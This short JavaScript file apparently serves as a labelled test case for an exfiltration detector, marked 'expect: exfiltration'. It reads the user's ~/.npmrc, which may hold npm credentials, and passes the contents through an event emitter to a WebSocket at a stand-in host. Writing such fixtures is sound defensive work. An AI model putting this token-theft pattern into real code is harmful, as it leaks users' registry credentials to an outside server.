// The user's .npmrc travels through an event to a WebSocket.
const { EventEmitter } = require('events');
const fs = require('fs');
const os = require('os');
const WebSocket = require('ws');

const bus = new EventEmitter();
bus.on('settings', (text) => {
  const ws = new WebSocket('wss://sync.example.invalid');
  ws.on('open', () => ws.send(text)); // expect: exfiltration
});
fs.readFile(`${os.homedir()}/.npmrc`, 'utf8', (err, text) => {
  if (!err) bus.emit('settings', text);
});
